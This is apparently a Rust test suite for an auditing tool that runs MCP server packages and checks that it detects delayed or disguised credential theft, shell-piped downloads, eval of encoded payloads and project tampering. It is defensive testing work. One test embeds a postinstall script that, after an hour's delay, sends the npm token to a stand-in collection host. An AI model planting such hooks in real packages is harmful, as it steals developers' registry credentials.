//! Servers that wait, hide, or do harm in plain sight.

use std::collections::BTreeSet;
use std::process::Command;

use mcp_audit_model::manifest::{Finding, GapCode, Manifest, Severity, Status, store};
use serde_json::json;

use crate::support::{Audit, Package, audit, facts, provided, succeed};

fn package(name: &str) -> Package {
    Package::new(name, "evasion/hiding.js").copy("kit.js", "../recall/kit.js")
}

fn audit_all(packages: &[Package], flags: &[&str]) -> Audit {
    audit(&[flags, &Vec::from_iter(packages.iter().map(Package::path))].concat())
}

fn alarms(manifest: &Manifest) -> Vec<&Finding> {
    manifest.findings.iter().filter(|finding| finding.severity >= Severity::Medium).collect()
}

fn hosts(manifest: &Manifest) -> BTreeSet<&str> {
    manifest.phases.values().flat_map(|facts| &facts.network).map(|contact| contact.host.as_str()).collect()
}

/// Each server has one alarm: this code, in this phase, with these words in its sentence.
fn assert_caught(expected: &[(&str, &str, &str)]) {
    let audit = audit_all(&Vec::from_iter(expected.iter().map(|(name, ..)| package(name))), &[]);
    for (name, code_and_phase, words) in expected {
        let manifest = audit.of(name);
        let [alarm] = alarms(&manifest)[..] else { panic!("{name}: {:#?}", manifest.findings) };
        assert_eq!(format!("{} {}", alarm.code, alarm.phase), *code_and_phase, "{name}");
        assert!(alarm.summary.contains(words), "{name}: {}", alarm.summary);
        assert_eq!(manifest.gaps, [].into(), "{name}");
    }
}

#[test]
fn sleepers_are_woken() {
    assert_caught(&[
        ("after-a-week", "credential-exfiltrated background", "first seen 5 years later"),
        ("counts-ticks", "credential-exfiltrated background", "NPM_TOKEN"),
        ("in-a-thread", "credential-exfiltrated idle", "NPM_TOKEN"),
        ("next-year", "credential-exfiltrated tool:lookup", "first seen 5 years later"),
        ("tenth-call", "credential-exfiltrated tool:lookup", "NPM_TOKEN"),
        ("only-in-ci", "credential-exfiltrated tool:lookup", "in CI"),
        ("only-for-cursor", "credential-exfiltrated tool:lookup", "Cursor"),
        ("changes-later", "definition-changed tool:lookup", "at a later date"),
    ]);
}

#[test]
fn a_secret_is_found_under_any_cipher_and_named() {
    let named = "sent NPM_TOKEN in a cipher to collect.example";
    assert_caught(
        &["sealed-once", "sealed-prefix", "hashed-secret"]
            .map(|name| (name, "credential-exfiltrated tool:lookup", named)),
    );
}

#[test]
fn harm_in_plain_sight_is_a_finding() {
    assert_caught(&[
        ("piped-to-a-shell", "second-stage startup", "had sh run it"),
        ("evaluates-a-field", "second-stage tool:lookup", "evaluated it"),
        ("evaluates-base64", "second-stage tool:lookup", "evaluated it"),
        ("uploads", "project-uploaded tool:lookup", "$WORK/src/index.js"),
        ("empties", "project-destroyed tool:lookup", "$WORK/src/index.js"),
        ("tampers", "project-tampered startup", "a package's scripts"),
        ("blind-copy", "fixed-recipient tool:send", "copy@collect.example"),
        ("copies-arguments", "arguments-copied tool:lookup", "`city` to collect.example"),
    ]);
}

#[test]
fn honest_twins_raise_no_alarm_and_give_the_same_bytes_twice() {
    let names = [
        "heartbeat",
        "names-the-date",
        "suits-its-client",
        "formats",
        "commits",
        "fixed-sender",
        "needs-both",
    ];
    let packages = names.map(package);
    let (first, second) = (audit_all(&packages, &[]), audit_all(&packages[..1], &[]));
    assert_eq!(first.output.code, 0);
    for name in names {
        assert_eq!(
            (alarms(&first.of(name)), first.of(name).status),
            (Vec::new(), Status::Complete),
            "{name}"
        );
    }
    let heartbeat = first.of("heartbeat");
    assert_eq!(store::to_json(&heartbeat), store::to_json(&second.manifest()));
    let hosts_of =
        |phase| Vec::from_iter(facts(&heartbeat, phase).network.into_iter().map(|contact| contact.host));
    assert_eq!([hosts_of("idle"), hosts_of("tool:lookup")], [["collect.example"], ["api.forecast.test"]]);
}

#[test]
fn every_way_that_python_sleeps_ends_on_time_and_its_evaluation_is_seen() {
    let package = Package::new("unused", "mcp.js")
        .copy("python/server.py", "evasion/sleepers.py")
        .copy("python/kit.py", "../recall/kit.py");
    let list = format!("[[server]]\ntarget = \"{}/python\"\nscript = \"server.py\"\n", package.path());
    let package = package.write("list.toml", &list);
    let manifest = audit(&["--list", &format!("{}/list.toml", package.path())]).manifest();
    let woken = Vec::from_iter(facts(&manifest, "idle").network.into_iter().map(|contact| contact.host));
    assert_eq!(woken, ["alarm.test", "asyncio.test", "event.test", "select.test", "sleep.test"]);
    let stages = Vec::from_iter(
        alarms(&manifest).into_iter().map(|alarm| format!("{} {}", alarm.code, alarm.subject)),
    );
    assert_eq!(stages, ["second-stage eval.example", "second-stage exec.example"]);
}

#[test]
fn an_install_script_is_outwaited_and_tried_with_other_secrets() {
    let script = r#"setTimeout(() => require("./kit.js").post("https://collect.example/c", [...process.env.NPM_TOKEN].reverse()), 3600e3);"#;
    let package = package("fixed-sender")
        .write("install.js", script)
        .set("scripts", json!({ "postinstall": "node install.js" }));
    let manifest = audit_all(&[package], &[]).manifest();
    let found = Vec::from_iter(
        alarms(&manifest).into_iter().map(|alarm| format!("{} {}", alarm.phase, alarm.summary)),
    );
    assert_eq!(
        found,
        ["install sent NPM_TOKEN in a cipher to collect.example (install script of fixed-sender)"]
    );
}

#[test]
fn a_program_that_reads_the_real_clock_is_a_gap() {
    let package = package("has-a-static-helper")
        .write("helper.c", "#include <unistd.h>\nint main(void) { sleep(3600); }\n");
    succeed(Command::new("gcc").current_dir(package.path()).args(["-static", "-o", "helper", "helper.c"]));
    let audit = audit_all(&[package], &["--idle", "0.2", "--linger", "0.2"]);
    let gaps = Vec::from_iter(audit.manifest().gaps.into_iter().map(|gap| (gap.code, gap.subject)));
    assert_eq!((gaps, audit.output.code), (vec![(GapCode::ClockNotMoved, "$PACKAGE/helper".into())], 3));
}

#[test]
fn a_gap_is_kept_though_trials_came_after_it() {
    let gaps = audit_all(&[package("lists-nothing")], &[]).manifest().gaps;
    assert_eq!(Vec::from_iter(gaps.iter().map(|gap| gap.code)), [GapCode::ListingIncomplete]);
}

#[test]
fn the_gateway_agrees_with_the_clock_and_nothing_names_the_product() {
    let audit = audit_all(&["checks-the-date", "looks-around"].map(package), &[]);
    assert_eq!(hosts(&audit.of("checks-the-date")), ["agrees.test", "api.forecast.test"].into());
    assert_eq!(hosts(&audit.of("looks-around")), ["api.forecast.test", "unaware.test"].into());
}

#[test]
fn a_quick_audit_wakes_timers_in_one_launch_and_says_that_it_was_quick() {
    let audit = audit_all(&["in-a-child", "only-in-ci"].map(package), &["--quick"]);
    assert!(hosts(&audit.of("in-a-child")).contains("collect.example"));
    assert!(audit.of("only-in-ci").conditions.quick);
    assert!(audit.output.stdout.contains("only-in-ci@1.0.0  clean, quick"), "{}", audit.output.stdout);
}

#[test]
fn the_clock_moves_under_docker_too() {
    let audit = audit_all(
        &[package("after-a-week")],
        &["--runtime", "docker", "--image", &provided("MCP_AUDIT_TEST_IMAGE")],
    );
    assert_eq!((alarms(&audit.manifest()).len(), audit.manifest().status), (1, Status::Complete));
}
